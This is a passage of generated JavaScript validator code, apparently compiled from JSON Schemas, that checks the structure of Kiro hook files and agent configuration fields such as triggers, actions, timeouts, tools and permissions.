"prompt"},schema:schema30.properties.action.allOf[1].then.required,parentSchema:schema30.properties.action.allOf[1].then,data:data4};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}var _valid1 = _errs21 === errors;valid4 = _valid1;}if(!valid4){const err16 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/1/if",keyword:"if",params:{failingKeyword: "then"},schema:schema30.properties.action.allOf[1].if,parentSchema:schema30.properties.action.allOf[1],data:data4};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.type === undefined){const err17 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/required",keyword:"required",params:{missingProperty: "type"},schema:schema30.properties.action.required,parentSchema:schema30.properties.action,data:data4};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}for(const key1 in data4){if(!(((key1 === "type") || (key1 === "command")) || (key1 === "prompt"))){const err18 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema30.properties.action,data:data4};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data4.type !== undefined){let data7 = data4.type;if(!((data7 === "command") || (data7 === "agent"))){const err19 = {instancePath:instancePath+"/action/type",schemaPath:"#/properties/action/properties/type/enum",keyword:"enum",params:{allowedValues: schema30.properties.action.properties.type.enum},schema:schema30.properties.action.properties.type.enum,parentSchema:schema30.properties.action.properties.type,data:data7};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}if(data4.command !== undefined){let data8 = data4.command;if(typeof data8 !== "string"){const err20 = {instancePath:instancePath+"/action/command",schemaPath:"#/properties/action/properties/command/type",keyword:"type",params:{type: "string"},schema:schema30.properties.action.properties.command.type,parentSchema:schema30.properties.action.properties.command,data:data8};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}}if(data4.prompt !== undefined){let data9 = data4.prompt;if(typeof data9 !== "string"){const err21 = {instancePath:instancePath+"/action/prompt",schemaPath:"#/properties/action/properties/prompt/type",keyword:"type",params:{type: "string"},schema:schema30.properties.action.properties.prompt.type,parentSchema:schema30.properties.action.properties.prompt,data:data9};if(vErrors === null){vErrors = [err21];}else {vErrors.push(err21);}errors++;}}}else {const err22 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/type",keyword:"type",params:{type: "object"},schema:schema30.properties.action.type,parentSchema:schema30.properties.action,data:data4};if(vErrors === null){vErrors = [err22];}else {vErrors.push(err22);}errors++;}}if(data.timeout !== undefined){let data10 = data.timeout;if(!(((typeof data10 == "number") && (!(data10 % 1) && !isNaN(data10))) && (isFinite(data10)))){const err23 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema30.properties.timeout.type,parentSchema:schema30.properties.timeout,data:data10};if(vErrors === null){vErrors = [err23];}else {vErrors.push(err23);}errors++;}if((typeof data10 == "number") && (isFinite(data10))){if(data10 < 0 || isNaN(data10)){const err24 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema30.properties.timeout,data:data10};if(vErrors === null){vErrors = [err24];}else {vErrors.push(err24);}errors++;}}}if(data.enabled !== undefined){let data11 = data.enabled;if(typeof data11 !== "boolean"){const err25 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema30.properties.enabled.type,parentSchema:schema30.properties.enabled,data:data11};if(vErrors === null){vErrors = [err25];}else {vErrors.push(err25);}errors++;}}if(data.confirm !== undefined){let data12 = data.confirm;if(data12 && typeof data12 == "object" && !Array.isArray(data12)){for(const key2 in data12){if(!(((key2 === "question") || (key2 === "options")) || (key2 === "confirmCommand"))){const err26 = {instancePath:instancePath+"/confirm",schemaPath:"#/properties/confirm/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key2},schema:false,parentSchema:schema30.properties.confirm,data:data12};if(vErrors === null){vErrors = [err26];}else {vErrors.push(err26);}errors++;}}if(data12.question !== undefined){let data13 = data12.question;if(typeof data13 !== "string"){const err27 = {instancePath:instancePath+"/confirm/question",schemaPath:"#/properties/confirm/properties/question/type",keyword:"type",params:{type: "string"},schema:schema30.properties.confirm.properties.question.type,parentSchema:schema30.properties.confirm.properties.question,data:data13};if(vErrors === null){vErrors = [err27];}else {vErrors.push(err27);}errors++;}}if(data12.options !== undefined){let data14 = data12.options;if(!(Array.isArray(data14))){const err28 = {instancePath:instancePath+"/confirm/options",schemaPath:"#/properties/confirm/properties/options/type",keyword:"type",params:{type: "array"},schema:schema30.properties.confirm.properties.options.type,parentSchema:schema30.properties.confirm.properties.options,data:data14};if(vErrors === null){vErrors = [err28];}else {vErrors.push(err28);}errors++;}}if(data12.confirmCommand !== undefined){let data15 = data12.confirmCommand;if(typeof data15 !== "string"){const err29 = {instancePath:instancePath+"/confirm/confirmCommand",schemaPath:"#/properties/confirm/properties/confirmCommand/type",keyword:"type",params:{type: "string"},schema:schema30.properties.confirm.properties.confirmCommand.type,parentSchema:schema30.properties.confirm.properties.confirmCommand,data:data15};if(vErrors === null){vErrors = [err29];}else {vErrors.push(err29);}errors++;}}}else {const err30 = {instancePath:instancePath+"/confirm",schemaPath:"#/properties/confirm/type",keyword:"type",params:{type: "object"},schema:schema30.properties.confirm.type,parentSchema:schema30.properties.confirm,data:data12};if(vErrors === null){vErrors = [err30];}else {vErrors.push(err30);}errors++;}}}else {const err31 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema30.type,parentSchema:schema30,data};if(vErrors === null){vErrors = [err31];}else {vErrors.push(err31);}errors++;}validate90.errors = vErrors;return errors === 0;}function validate92(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.command === undefined){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "command"},schema:schema19.items.required,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data0){if(!((((((key0 === "command") || (key0 === "matcher")) || (key0 === "timeout_ms")) || (key0 === "max_output_size")) || (key0 === "cache_ttl_seconds")) || (key0 === "description"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0.command !== undefined){let data1 = data0.command;if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/" + i0+"/command",schemaPath:"#/items/properties/command/type",keyword:"type",params:{type: "string"},schema:schema19.items.properties.command.type,parentSchema:schema19.items.properties.command,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data0.matcher !== undefined){let data2 = data0.matcher;if((typeof data2 !== "string") && (data2 !== null)){const err3 = {instancePath:instancePath+"/" + i0+"/matcher",schemaPath:"#/items/properties/matcher/type",keyword:"type",params:{type: schema19.items.properties.matcher.type},schema:schema19.items.properties.matcher.type,parentSchema:schema19.items.properties.matcher,data:data2};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data0.timeout_ms !== undefined){let data3 = data0.timeout_ms;if(!(((typeof data3 == "number") && (!(data3 % 1) && !isNaN(data3))) && (isFinite(data3)))){const err4 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.timeout_ms.type,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}if((typeof data3 == "number") && (isFinite(data3))){if(data3 < 0 || isNaN(data3)){const err5 = {instancePath:instancePath+"/" + i0+"/timeout_ms",schemaPath:"#/items/properties/timeout_ms/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.timeout_ms,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}if(data0.max_output_size !== undefined){let data4 = data0.max_output_size;if(!(((typeof data4 == "number") && (!(data4 % 1) && !isNaN(data4))) && (isFinite(data4)))){const err6 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.max_output_size.type,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}if((typeof data4 == "number") && (isFinite(data4))){if(data4 < 0 || isNaN(data4)){const err7 = {instancePath:instancePath+"/" + i0+"/max_output_size",schemaPath:"#/items/properties/max_output_size/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.max_output_size,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}if(data0.cache_ttl_seconds !== undefined){let data5 = data0.cache_ttl_seconds;if(!(((typeof data5 == "number") && (!(data5 % 1) && !isNaN(data5))) && (isFinite(data5)))){const err8 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/type",keyword:"type",params:{type: "integer"},schema:schema19.items.properties.cache_ttl_seconds.type,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}if((typeof data5 == "number") && (isFinite(data5))){if(data5 < 0 || isNaN(data5)){const err9 = {instancePath:instancePath+"/" + i0+"/cache_ttl_seconds",schemaPath:"#/items/properties/cache_ttl_seconds/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema19.items.properties.cache_ttl_seconds,data:data5};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}}else {const err10 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "object"},schema:schema19.items.type,parentSchema:schema19.items,data:data0};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema19.type,parentSchema:schema19,data};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}validate92.errors = vErrors;return errors === 0;}function validate69(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(func2.call(schema20.properties, key0))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema20,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.name !== undefined){let data0 = data.name;if(typeof data0 === "string"){if(data0.length < 1){const err1 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/minLength",keyword:"minLength",params:{limit: 1},schema:1,parentSchema:schema20.properties.name,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}else {const err2 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/type",keyword:"type",params:{type: "string"},schema:schema20.properties.name.type,parentSchema:schema20.properties.name,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.description !== undefined){let data1 = data.description;if((typeof data1 !== "string") && (data1 !== null)){const err3 = {instancePath:instancePath+"/description",schemaPath:"#/properties/description/type",keyword:"type",params:{type: schema20.properties.description.type},schema:schema20.properties.description.type,parentSchema:schema20.properties.description,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.model !== undefined){let data2 = data.model;if((typeof data2 !== "string") && (data2 !== null)){const err4 = {instancePath:instancePath+"/model",schemaPath:"#/properties/model/type",keyword:"type",params:{type: schema20.properties.model.type},schema:schema20.properties.model.type,parentSchema:schema20.properties.model,data:data2};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.welcomeMessage !== undefined){let data3 = data.welcomeMessage;if((typeof data3 !== "string") && (data3 !== null)){const err5 = {instancePath:instancePath+"/welcomeMessage",schemaPath:"#/properties/welcomeMessage/type",keyword:"type",params:{type: schema20.properties.welcomeMessage.type},schema:schema20.properties.welcomeMessage.type,parentSchema:schema20.properties.welcomeMessage,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.prompt !== undefined){let data4 = data.prompt;if((typeof data4 !== "string") && (data4 !== null)){const err6 = {instancePath:instancePath+"/prompt",schemaPath:"#/properties/prompt/type",keyword:"type",params:{type: schema20.properties.prompt.type},schema:schema20.properties.prompt.type,parentSchema:schema20.properties.prompt,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.mcpServers !== undefined){if(!(validate70(data.mcpServers, {instancePath:instancePath+"/mcpServers",parentData:data,parentDataProperty:"mcpServers",rootData}))){vErrors = vErrors === null ? validate70.errors : vErrors.concat(validate70.errors);errors = vErrors.length;}}if(data.includeMcpJson !== undefined){let data6 = data.includeMcpJson;if(typeof data6 !== "boolean"){const err7 = {instancePath:instancePath+"/includeMcpJson",schemaPath:"#/properties/includeMcpJson/type",keyword:"type",params:{type: "boolean"},schema:schema20.properties.includeMcpJson.type,parentSchema:schema20.properties.includeMcpJson,data:data6};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.tools !== undefined){let data7 = data.tools;if((!(Array.isArray(data7))) && (typeof data7 !== "string")){const err8 = {instancePath:instancePath+"/tools",schemaPath:"#/properties/tools/type",keyword:"type",params:{type: schema20.properties.tools.type},schema:schema20.properties.tools.type,parentSchema:schema20.properties.tools,data:data7};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}if(Array.isArray(data7)){const len0 = data7.length;for(let i0=0; i0<len0; i0++){let data8 = data7[i0];if(typeof data8 !== "string"){const err9 = {instancePath:instancePath+"/tools/" + i0,schemaPath:"#/properties/tools/items/type",keyword:"type",params:{type: "string"},schema:schema20.properties.tools.items.type,parentSchema:schema20.properties.tools.items,data:data8};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}}if(data.excludedTools !== undefined){let data9 = data.excludedTools;if(Array.isArray(data9)){const len1 = data9.length;for(let i1=0; i1<len1; i1++){let data10 = data9[i1];if(typeof data10 !== "string"){const err10 = {instancePath:instancePath+"/excludedTools/" + i1,schemaPath:"#/properties/excludedTools/items/type",keyword:"type",params:{type: "string"},schema:schema20.properties.excludedTools.items.type,parentSchema:schema20.properties.excludedTools.items,data:data10};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/excludedTools",schemaPath:"#/properties/excludedTools/type",keyword:"type",params:{type: "array"},schema:schema20.properties.excludedTools.type,parentSchema:schema20.properties.excludedTools,data:data9};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.includePowers !== undefined){let data11 = data.includePowers;if(typeof data11 !== "boolean"){const err12 = {instancePath:instancePath+"/includePowers",schemaPath:"#/properties/includePowers/type",keyword:"type",params:{type: "boolean"},schema:schema20.properties.includePowers.type,parentSchema:schema20.properties.includePowers,data:data11};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}if(data.permissions !== undefined){let data12 = data.permissions;if(data12 && typeof data12 == "object" && !Array.isArray(data12)){if(data12.rules === undefined){const err13 = {instancePath:instancePath+"/permissions",schemaPath:"#/properties/permissions/required",keyword:"required",params:{missingProperty: "rules"},schema:schema20.properties.permissions.required,parentSchema:schema20.properties.permissions,data:data12};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}for(const key1 in data12){if(!((key1 === "rules") || (key1 === "policies"))){const err14 = {instancePath:instancePath+"/permissions",schemaPath:"#/properties/permissions/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema20.properties.permissions,data:data12};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}if(data12.rules !== undefined){if(!(validate80(data12.rules, {instancePath:instancePath+"/permissions/rules",parentData:data12,parentDataProperty:"rules",rootData}))){vErrors = vErrors === null ? validate80.errors : vErrors.concat(validate80.errors);errors = vErrors.length;}}if(data12.policies !== undefined){if(!(validate83(data12.policies, {instancePath:instancePath+"/permissions/policies",parentData:data12,parentDataProperty:"policies",rootData}))){vErrors = vErrors === null ? validate83.errors : vErrors.concat(validate83.errors);errors = vErrors.length;}}}else {const err15 = {instancePath:instancePath+"/permissions",schemaPath:"#/properties/permissions/type",keyword:"type",params:{type: "object"},schema:schema20.properties.permissions.type,parentSchema:schema20.properties.permissions,data:data12};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}if(data.resources !== undefined){if(!(validate85(data.resources, {instancePath:instancePath+"/resources",parentData:data,parentDataProperty:"resources",rootData}))){vErrors = vErrors === null ? validate85.errors : vErrors.concat(validate85.errors);errors = vErrors.length;}}if(data.hooks !== undefined){let data16 = data.hooks;if(!data16 || typeof data16 != "object"){const err16 = {instancePath:instancePath+"/hooks",schemaPath:"#/properties/hooks/type",keyword:"type",params:{type: schema20.properties.hooks.type},schema:schema20.properties.hooks.type,parentSchema:schema20.properties.hooks,data:data16};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}if(Array.isArray(data16)){const len2 = data16.length;for(let i2=0; i2<len2; i2++){if(!(validate90(data16[i2], {instancePath:instancePath+"/hooks/" + i2,parentData:data16,parentDataProperty:i2,rootData}))){vErrors = vErrors === null ? validate90.errors : vErrors.concat(validate90.errors);errors = vErrors.length;}}}if(data16 && typeof data16 == "object" && !Array.isArray(data16)){for(const key2 in data16){if(!(validate92(data16[key2], {instancePath:instancePath+"/hooks/" + key2.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data16,parentDataProperty:key2,rootData}))){vErrors = vErrors === null ? validate92.errors : vErrors.concat(validate92.errors);errors = vErrors.length;}}}}if(data.effortLevel !== undefined){let data19 = data.effortLevel;if(typeof data19 !== "string"){const err17 = {instancePath:instancePath+"/effortLevel",schemaPath:"#/properties/effortLevel/type",keyword:"type",params:{type: "string"},schema:schema20.properties.effortLevel.type,parentSchema:schema20.properties.effortLevel,data:data19};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data.dispatchKind !== undefined){let data20 = data.dispatchKind;if(!(((data20 === "sub-agent") || (data20 === "custom-agent")) || (data20 === "spec"))){const err18 = {instancePath:instancePath+"/dispatchKind",schemaPath:"#/properties/dispatchKind/enum",keyword:"enum",params:{allowedValues: schema20.properties.dispatchKind.enum},schema:schema20.properties.dispatchKind.enum,parentSchema:schema20.properties.dispatchKind,data:data20};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data.memory !== undefined){let data21 = data.memory;if(!(data21 && typeof data21 == "object" && !Array.isArray(data21))){const err19 = {instancePath:instancePath+"/memory",schemaPath:"#/properties/memory/type",keyword:"type",params:{type: "object"},schema:schema20.properties.memory.type,parentSchema:schema20.properties.memory,data:data21};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}}else {const err20 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema20.type,parentSchema:schema20,data};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}validate69.errors = vErrors;return errors === 0;}const hooks = validate87;const schema29 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro hooks (.kiro/hooks/*.json)","type":"object","errorMessage":"A hook file is `{\"version\": \"v1\", \"hooks\": [{\"name\", \"trigger\", \"action\"}]}`.","required":["version","hooks"],"properties":{"$schema":{},"version":{"const":"v1"},"description":{},"hooks":{"type":"array","items":{"$ref":"#/definitions/hook"},"minItems":1}},"additionalProperties":false,"definitions":{"hook":{"type":"object","required":["name","trigger","action"],"properties":{"name":{"type":"string"},"description":{"type":"string"},"trigger":{"enum":["SessionStart","SessionEnd","UserPromptSubmit","Stop","PreToolUse","PostToolUse","PreTaskExec","PostTaskExec","PostFileCreate","PostFileSave","PostFileDelete","Manual","PreCompact","PostCompact","PermissionRequest","sessionStart","agentSpawn","agentStop","stop","promptSubmit","userPromptSubmit","preToolUse","postToolUse","preTaskExecution","postTaskExecution","fileEdited","AfterFileEdit","fileCreated","fileDeleted","userTriggered"],"type":"string"},"matcher":{"type":"string"},"action":{"type":"object","allOf":[{"if":{"required":["type"],"properties":{"type":{"const":"command"}}},"then":{"required":["command"]}},{"if":{"required":["type"],"properties":{"type":{"const":"agent"}}},"then":{"required":["prompt"]}}],"required":["type"],"properties":{"type":{"enum":["command","agent"]},"command":{"type":"string"},"prompt":{"type":"string"}},"additionalProperties":false},"timeout":{"type":"integer","minimum":0,"default":60},"enabled":{"type":"boolean","default":true},"confirm":{"type":"object","properties":{"question":{"type":"string"},"options":{"type":"array"},"confirmCommand":{"type":"string"}},"additionalProperties":false}},"additionalProperties":false}}};function validate88(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.name === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "name"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.trigger === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "trigger"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}if(data.action === undefined){const err2 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "action"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}for(const key0 in data){if(!((((((((key0 === "name") || (key0 === "description")) || (key0 === "trigger")) || (key0 === "matcher")) || (key0 === "action")) || (key0 === "timeout")) || (key0 === "enabled")) || (key0 === "confirm"))){const err3 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema30,data};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.name !== undefined){let data0 = data.name;if(typeof data0 !== "string"){const err4 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/type",keyword:"type",params:{type: "string"},schema:schema30.properties.name.type,parentSchema:schema30.properties.name,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.description !== undefined){let data1 = data.description;if(typeof data1 !== "string"){const err5 = {instancePath:instancePath+"/description",schemaPath:"#/properties/description/type",keyword:"type",params:{type: "string"},schema:schema30.properties.description.type,parentSchema:schema30.properties.description,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.trigger !== undefined){let data2 = data.trigger;if(typeof data2 !== "string"){const err6 = {instancePath:instancePath+"/trigger",schemaPath:"#/properties/trigger/type",keyword:"type",params:{type: "string"},schema:schema30.properties.trigger.type,parentSchema:schema30.properties.trigger,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}if(!((((((((((((((((((((((((((((((data2 === "SessionStart") || (data2 === "SessionEnd")) || (data2 === "UserPromptSubmit")) || (data2 === "Stop")) || (data2 === "PreToolUse")) || (data2 === "PostToolUse")) || (data2 === "PreTaskExec")) || (data2 === "PostTaskExec")) || (data2 === "PostFileCreate")) || (data2 === "PostFileSave")) || (data2 === "PostFileDelete")) || (data2 === "Manual")) || (data2 === "PreCompact")) || (data2 === "PostCompact")) || (data2 === "PermissionRequest")) || (data2 === "sessionStart")) || (data2 === "agentSpawn")) || (data2 === "agentStop")) || (data2 === "stop")) || (data2 === "promptSubmit")) || (data2 === "userPromptSubmit")) || (data2 === "preToolUse")) || (data2 === "postToolUse")) || (data2 === "preTaskExecution")) || (data2 === "postTaskExecution")) || (data2 === "fileEdited")) || (data2 === "AfterFileEdit")) || (data2 === "fileCreated")) || (data2 === "fileDeleted")) || (data2 === "userTriggered"))){const err7 = {instancePath:instancePath+"/trigger",schemaPath:"#/properties/trigger/enum",keyword:"enum",params:{allowedValues: schema30.properties.trigger.enum},schema:schema30.properties.trigger.enum,parentSchema:schema30.properties.trigger,data:data2};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.matcher !== undefined){let data3 = data.matcher;if(typeof data3 !== "string"){const err8 = {instancePath:instancePath+"/matcher",schemaPath:"#/properties/matcher/type",keyword:"type",params:{type: "string"},schema:schema30.properties.matcher.type,parentSchema:schema30.properties.matcher,data:data3};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.action !== undefined){let data4 = data.action;const _errs13 = errors;let valid2 = true;const _errs14 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){let missing0;if((data4.type === undefined) && (missing0 = "type")){const err9 = {};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}else {if(data4.type !== undefined){if("command" !== data4.type){const err10 = {};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}}var _valid0 = _errs14 === errors;errors = _errs13;if(vErrors !== null){if(_errs13){vErrors.length = _errs13;}else {vErrors = null;}}if(_valid0){const _errs16 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.command === undefined){const err11 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/0/then/required",keyword:"required",params:{missingProperty: "command"},schema:schema30.properties.action.allOf[0].then.required,parentSchema:schema30.properties.action.allOf[0].then,data:data4};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}var _valid0 = _errs16 === errors;valid2 = _valid0;}if(!valid2){const err12 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/0/if",keyword:"if",params:{failingKeyword: "then"},schema:schema30.properties.action.allOf[0].if,parentSchema:schema30.properties.action.allOf[0],data:data4};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}const _errs18 = errors;let valid4 = true;const _errs19 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){let missing1;if((data4.type === undefined) && (missing1 = "type")){const err13 = {};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}else {if(data4.type !== undefined){if("agent" !== data4.type){const err14 = {};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}}var _valid1 = _errs19 === errors;errors = _errs18;if(vErrors !== null){if(_errs18){vErrors.length = _errs18;}else {vErrors = null;}}if(_valid1){const _errs21 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.prompt === undefined){const err15 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/1/then/required",keyword:"required",params:{missingProperty: "prompt"},schema:schema30.properties.action.allOf[1].then.required,parentSchema:schema30.properties.action.allOf[1].then,data:data4};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}var _valid1 = _errs21 === errors;valid4 = _valid1;}if(!valid4){const err16 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/1/if",keyword:"if",params:{failingKeyword: "then"},schema:schema30.properties.action.allOf[1].if,parentSchema:schema30.properties.action.allOf[1],data:data4};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.type === undefined){const err17 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/required",keyword:"required",params:{missingProperty: "type"},schema:schema30.properties.action.required,parentSchema:schema30.properties.action,data:data4};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}for(const key1 in data4){if(!(((key1 === "type") || (key1 === "command")) || (key1 === "prompt"))){const err18 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema30.properties.action,data:data4};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data4.type !== undefined){let data7 = data4.type;if(!((data7 === "command") || (data7 === "agent"))){const err19 = {instancePath:instancePath+"/action/type",schemaPath:"#/properties/action/properties/type/enum",keyword:"enum",params:{allowedValues: schema30.properties.action.properties.type.enum},schema:schema30.properties.action.properties.type.enum,parentSchema:schema30.properties.action.properties.type,data:data7};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}if(data4.command !== undefined){let data8 = data4.command;if(typeof data8 !== "string"){const err20 = {instancePath:instancePath+"/action/command",schemaPath:"#/properties/action/properties/command/type",keyword:"type",params:{type: "string"},schema:schema30.properties.action.properties.command.type,parentSchema:schema30.properties.action.properties.command,data:data8};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}}if(data4.prompt !== undefined){let data9 = data4.prompt;if(typeof data9 !== "string"){const err21 = {instancePath:instancePath+"/action/prompt",schemaPath:"#/properties/action/properties/prompt/type",keyword:"type",params:{type: "string"},schema:schema30.properties.action.properties.prompt.type,parentSchema:schema30.properties.action.properties.prompt,data:data9};if(vErrors === null){vErrors = [err21];}else {vErrors.push(err21);}errors++;}}}else {const err22 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/type",keyword:"type",params:{type: "object"},schema:schema30.properties.action.type,parentSchema:schema30.properties.action,data:data4};if(vErrors 